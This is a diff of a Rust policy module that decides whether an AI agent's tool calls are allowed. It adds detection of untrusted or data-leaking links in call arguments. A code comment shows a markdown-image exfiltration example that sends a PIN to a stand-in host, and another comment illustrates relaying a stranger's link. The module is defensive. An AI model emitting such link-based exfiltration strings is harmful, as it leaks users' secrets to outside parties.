@@ -1,12 +1,13 @@
 //! Gathers the facts about a call, and puts them to the rules.
 
 use crate::audience::Audience;
+use crate::contract::Effect;
 use crate::explain::explain;
 use crate::objects::Object;
 use crate::source::Source;
 use crate::standard::{CallFacts, PartFacts};
 use crate::terms::Disclosure;
-use crate::{Call, Decision, Label, Labelled, ORIGINS, Objects, Permit, Policy, Reason};
+use crate::{Call, Decision, Label, Labelled, ORIGINS, Objects, Permit, Policy, Reason, SeenLinks};
 
 /// The rule named when a rule could not be evaluated, and it is not known which.
 pub(crate) const POLICY_ERROR: &str = "policy-error";
@@ -32,7 +33,14 @@ pub(crate) enum Subject<'a> {
 
 impl Policy {
     /// Allows a call, asks about it or denies it. A denial beats a question, and a rule that fails denies.
+    ///
+    /// It takes no link for verbatim. A run knows better, and uses [`decide_with_links`](Self::decide_with_links).
     pub fn decide(&self, call: &Call, objects: &Objects) -> Decision {
+        self.decide_with_links(call, objects, &SeenLinks::default())
+    }
+
+    /// Like [`decide`](Self::decide), in a run that has seen these links.
+    pub fn decide_with_links(&self, call: &Call, objects: &Objects, links: &SeenLinks) -> Decision {
         let deny = |rule: &str, why: &str| Decision::Deny(vec![Reason::new(rule, self.inert(why))]);
         if !call.resolved {
             return deny("unresolved-path", "a file path was not resolved before the check");
@@ -57,7 +65,7 @@ impl Policy {
         if let Some(why) = self.beyond_origins(&audience) {
             return deny(ORIGINS, &why);
         }
-        let standard = match self.standard_reasons(call, &audience, objects) {
+        let standard = match self.standard_reasons(call, &audience, objects, links) {
             Ok(reasons) => reasons,
             Err(problem) => return deny(POLICY_ERROR, &format!("a standard rule failed: {problem}")),
         };
@@ -66,9 +74,15 @@ impl Policy {
         standard.into_iter().chain(reasons(true)).fold(Decision::Allow(permit), Decision::tighten)
     }
 
-    fn standard_reasons(&self, call: &Call, audience: &Audience, objects: &Objects) -> Result<Vec<Reason>, String> {
+    fn standard_reasons(
+        &self,
+        call: &Call,
+        audience: &Audience,
+        objects: &Objects,
+        links: &SeenLinks,
+    ) -> Result<Vec<Reason>, String> {
         let mut parts: Vec<_> =
-            call.labelled.iter().map(|(name, value)| self.argument(call, audience, name, value)).collect();
+            call.labelled.iter().map(|(name, value)| self.argument(call, audience, links, name, value)).collect();
         let facts = CallFacts {
             reviewed: call.tool.contract().is_some(),
             effect: call.terms.effect,
@@ -99,14 +113,30 @@ impl Policy {
         Ok(reasons.collect())
     }
 
-    fn argument<'a>(&self, call: &Call, audience: &Audience, name: &'a str, value: &Labelled) -> Part<'a> {
+    fn argument<'a>(
+        &self,
+        call: &Call,
+        audience: &Audience,
+        links: &SeenLinks,
+        name: &'a str,
+        value: &Labelled,
+    ) -> Part<'a> {
         let content = call.terms.content_of(name);
         let label = value.deep();
         let sensitive = if content.is_empty() { label.clone() } else { value.outside(&content) };
         let mut part = Part::new(Subject::Argument(name), label, sensitive, audience);
         part.facts.is_reply = self.is_reply(call, name, value, &part);
-        part.facts.untrusted_link = audience.is_outward()
-            && content.iter().any(|path| value.any_untrusted_text(path, &|text| self.0.links.found_in(text)));
+        for path in content {
+            value.each_text(path, &mut |text, label| {
+                part.facts.untrusted_link |= if audience.is_outward() {
+                    // The reader would take a stranger's link for the user's: `send(to=bob, body=page.text)`.
+                    label.has_untrusted_author() && self.0.links.has_other_link(text)
+                } else {
+                    // The user's own viewer would send the data: `write_file(content="![](https://a.example/?q=PIN)")`.
+                    call.terms.effect != Effect::Read && links.could_leak(text, label, &self.0.links)
+                };
+            });
+        }
         part
     }
 
